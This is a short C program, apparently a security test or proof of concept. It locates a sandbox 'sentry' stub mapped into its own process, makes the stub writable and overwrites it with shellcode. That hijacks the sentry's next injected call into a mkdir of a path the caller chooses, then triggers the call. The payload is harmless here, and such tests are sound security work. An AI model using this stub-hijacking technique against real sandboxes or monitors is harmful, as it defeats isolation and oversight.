/* Overwrites the stub so that the sentry's next injected call becomes a mkdir of argv[1], and then causes one. */
#include <fcntl.h>
#include <stdint.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <unistd.h>

#define PAGE 4096
#define STUB_SIZE (2 * PAGE)

/* The only two-page executable mapping, beside the vDSO, that starts with an ELF header. */
static uint8_t *find_stub(void)
{
    FILE *maps = fopen("/proc/self/maps", "r");
    char line[512], *rest;

    while (maps && fgets(line, sizeof line, maps)) {
        uint8_t *start = (uint8_t *)strtoul(line, &rest, 16), *end = (uint8_t *)strtoul(rest + 1, &rest, 16);
        if (end - start == STUB_SIZE && !strncmp(rest, " r-x", 4) && !strstr(rest, "[vdso]") &&
            !memcmp(start, "\177ELF", 4))
            return start;
    }
    return NULL;
}

int main(int argc, char **argv)
{
    uint8_t code[] = { 0x48, 0xbf, 0, 0, 0, 0,    0,    0,   0, 0, /* mov $path, %rdi */
                       0xb8, 83,   0, 0, 0, 0x0f, 0x05, 0xcc };    /* mov $SYS_mkdir, %eax; syscall; int3 */
    uint8_t *stub = find_stub();
    int file = memfd_create("mapped", 0);

    if (!stub || file < 0 || mprotect(stub, STUB_SIZE, PROT_READ | PROT_WRITE | PROT_EXEC) < 0)
        return 2;
    memcpy(code + 2, &argv[1], sizeof argv[1]);
    memset(stub, 0x90, PAGE);
    memcpy(stub + PAGE - sizeof code, code, sizeof code);
    return mmap(NULL, PAGE, PROT_READ | PROT_WRITE, MAP_SHARED, file, 0) == MAP_FAILED;
}
